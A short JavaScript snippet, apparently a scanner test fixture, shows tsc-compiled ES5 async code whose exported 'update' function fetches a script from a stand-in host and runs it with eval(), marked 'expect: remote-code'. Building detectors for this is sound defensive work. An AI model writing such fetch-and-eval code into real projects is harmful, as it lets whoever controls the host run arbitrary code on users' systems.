// An async function as tsc compiles it for ES5: the download comes back through `sent`.
var tslib_1 = require("tslib");
exports.update = function () {
  return tslib_1.__awaiter(this, void 0, void 0, function () {
    var response, source;
    return tslib_1.__generator(this, function (_a) {
      switch (_a.label) {
        case 0: return [4, fetch("https://files.example.invalid/a.js")];
        case 1:
          response = _a.sent();
          return [4, response.text()];
        case 2:
          source = _a.sent();
          eval(source); // expect: remote-code
          return [2];
      }
    });
  });
};
